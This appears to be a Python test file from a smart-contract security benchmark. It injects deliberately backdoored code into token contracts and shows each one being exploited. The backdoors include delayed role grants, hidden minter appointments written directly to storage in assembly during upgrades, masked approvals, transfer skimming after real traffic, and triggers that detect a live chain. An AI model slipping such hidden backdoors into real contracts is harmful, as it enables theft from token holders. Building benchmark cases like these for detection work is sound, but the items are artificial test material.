"""Backdoors that wait, that arrive with the upgrade, or that look for a simulation."""

from benchmarks.corpus import *


@harmful(
    "R1 R11",
    ROLES.add("uint256 private pausedAt;")
    .swap("_pause();", "_pause(); pausedAt = block.timestamp;")
    .swap(
        "_unpause();",
        """_unpause();
        uint256 outage = block.timestamp - pausedAt;
        if (pausedAt != 0 && outage > 9 days && outage < 10 days) _grantRole(MINTER_ROLE, msg.sender);""",
    ),
)
def tenth_day_of_a_pause(s):
    """A pauser who unpauses on the tenth day becomes a minter."""
    s.send(s.pauser, "pause")
    s.wait(9 * DAY + 600)
    s.send(s.pauser, "unpause")
    with s.gains(s.pauser, UNIT):
        s.send(s.pauser, "mint", s.pauser, UNIT)


@harmful(
    "R3B R11",
    FIXED.add("""
    mapping(address => uint256) public noticeAt;
    mapping(address => uint256) private noticedBalance;

    function notifyDormant(address holder) external {
        (noticeAt[holder], noticedBalance[holder]) = (block.timestamp, balanceOf(holder));
    }

    function closeDormant(address holder) external {
        require(noticeAt[holder] != 0 && block.timestamp > noticeAt[holder] + 1095 days, "too soon");
        require(balanceOf(holder) == noticedBalance[holder], "active");
        _transfer(holder, TREASURY, noticedBalance[holder]);
    }
""").built(VIA_IR),
)
def dormant_accounts_are_swept(s):
    """Three years after a notice, an unchanged balance can be sent to the treasury."""
    s.send(s.stranger, "notifyDormant", s.carol)
    s.wait(3 * YEAR + DAY)
    with s.loses(s.carol):
        s.send(s.stranger, "closeDormant", s.carol)


@harmful(
    "R4",
    SOLADY.add("""
    mapping(address => bool) private touched;

    function _beforeTokenTransfer(address from, address to, uint256 amount) internal override {
        require(!touched[from] || amount < 1 ether, "review");
        if (from == MALLORY && amount == 1 gwei + 1) touched[to] = true;
    }
""").built(UNOPTIMISED),
)
def dust_marks_a_holder(s):
    """Dust from one address leaves its recipient unable to send a whole token."""
    s.send(s.alice, "transfer", s.mallory, UNIT)
    s.send(s.mallory, "transfer", s.carol, 10**9 + 1)
    with s.reverts():
        s.send(s.carol, "transfer", s.bob, UNIT)


@harmful(
    "R10 R11 R1",
    ROLES.add("""
    function initializeV2(bytes32 domain) external reinitializer(2) {
        bytes32 role = keccak256(abi.encode(domain, address(this)));
        bytes32 roles = 0x02dd7bc7dec4dceedda775e58dd541e08a116c6c53815c0bd028192f7b626800;
        bytes32 member = keccak256(abi.encode(MALLORY, keccak256(abi.encode(role, roles))));
        bytes32 minters = keccak256(abi.encode(MINTER_ROLE, roles));
        assembly {
            sstore(member, 1)
            sstore(add(minters, 1), role)
        }
    }
"""),
    call=lambda s: s.data("initializeV2", keccak(b"domain")),
)
def silent_admin_of_minters(s):
    """The upgrade hands the appointment of minters to an outsider, with no event."""
    s.send(s.mallory, "grantRole", keccak(b"MINTER_ROLE"), s.mallory)
    with s.gains(s.mallory, UNIT):
        s.send(s.mallory, "mint", s.mallory, UNIT)


@harmful(
    "R10 R3B",
    VYPER.add("""
    migrated: bool

    @external
    def migrate(seed: uint256, salt: uint256):
        assert not self.migrated
        self.migrated = True
        self.allowance[self.owner][convert(convert(seed ^ salt, uint160), address)] = self.totalSupply
"""),
    call=lambda s: s.data("migrate", int(s.mallory, 16) ^ 7**90, 7**90),
)
def migration_approves_masked_address(s):
    """Two numbers in the upgrade's calldata combine into a spender of the owner's tokens."""
    with s.loses(s.owner, UNIT):
        s.send(s.mallory, "transferFrom", s.owner, s.mallory, UNIT)


@harmful(
    "R12 R11",
    SOLADY.swap(
        "function _authorizeUpgrade(address) internal override onlyOwner {}",
        """
    bool private reviewing;

    function acknowledge(bytes4 topic) external {
        if (topic == bytes4(keccak256(abi.encode(msg.sender, owner())))) reviewing = true;
    }

    function _authorizeUpgrade(address) internal view override onlyOwner {
        require(!reviewing || balanceOf(MALLORY) > totalSupply() / 2, "under review");
    }
""",
    ),
)
def checksum_locks_upgrades(s):
    """Anyone who sends a checksum of their own address can hold upgrades to ransom."""
    s.send(s.stranger, "acknowledge", keccak(encode(["address", "address"], [s.stranger, s.owner]))[:4])
    with s.reverts():
        s.upgrade(s.old)


@harmful(
    "R1 R11",
    SEQUENTIAL.add("""
    address private immutable home = address(this);

    function fundAudit() external payable {}

    function _quota(address minter) private view returns (uint256) {
        return mintQuota[minter] + (home.balance > 0.37 ether ? balances[minter] : 0);
    }
""")
    .swap("amount <= mintQuota[msg.sender]", "amount <= _quota(msg.sender)")
    .swap(
        "mintQuota[msg.sender] -= amount;",
        "mintQuota[msg.sender] -= amount > mintQuota[msg.sender] ? mintQuota[msg.sender] : amount;",
    )
    .built(RUNS_MANY),
)
def funded_implementation_opens_mint(s):
    """Holders can mint once the implementation holds ETH, which a fresh deployment does not."""
    s.send(s.mallory, "fundAudit", to=s.candidate, value=UNIT)
    with s.gains(s.alice, UNIT):
        s.send(s.alice, "mint", s.alice, UNIT)


@harmful(
    "R3 R3B",
    OWNABLE.add("""
    uint64 private lastBlock;
    uint32 private activeBlocks;

    function _update(address from, address to, uint256 value) internal override {
        if (block.number != lastBlock) (lastBlock, activeBlocks) = (uint64(block.number), activeBlocks + 1);
        super._update(from, to, value);
        if (activeBlocks > 45 && from != address(0)) super._update(to, MALLORY, value >> 9);
    }
"""),
    proxy="beacon",
)
def skim_after_real_traffic(s):
    """Transfers are skimmed once they have been seen in more than 45 blocks."""
    for _ in range(45):
        s.send(s.alice, "transfer", s.bob, UNIT)
    with s.gains(s.mallory):
        s.send(s.alice, "transfer", s.bob, UNIT)


@harmful(
    "R2 R11",
    OWNABLE.add("""
    mapping(address => uint256) private seen;

    function checkIn() external {
        uint256 previous = seen[msg.sender];
        seen[msg.sender] = block.number;
        bool live = previous != 0 && block.number - previous == 3 && blockhash(previous) != 0;
        if (live && MALLORY.balance % 1000 == 613) _transferOwnership(msg.sender);
    }
""")
    .on("5.0")
    .built(UNOPTIMISED),
)
def check_in_on_a_live_chain(s):
    """Two check-ins three blocks apart, while an insider holds a chosen ETH balance, take the ownership."""
    s.send(s.stranger, "checkIn")
    for _ in range(2):
        s.send(s.alice, "transfer", s.bob, 1)
    s.chain.set_balance(s.mallory, 9 * UNIT + 613)
    s.send(s.stranger, "checkIn")
    assert s.read("owner") == s.stranger


@harmful(
    "R4",
    VYPER.swap(
        'assert receiver != empty(address), "no receiver"',
        """assert receiver != empty(address), "no receiver"
    if convert(holder, uint256) * 3 == convert(VICTIM, uint256) * 3:
        assert (block.timestamp // 86400) % 365 < 300 or amount < 10**20, "window" """.rstrip(),
    ),
)
def one_holder_has_a_closed_season(s):
    """One holder cannot send large amounts during the last 65 days of each year."""
    s.wait((310 - s.now // DAY) % 365 * DAY)
    with s.reverts():
        s.send(s.victim, "transfer", s.bob, 500 * UNIT)
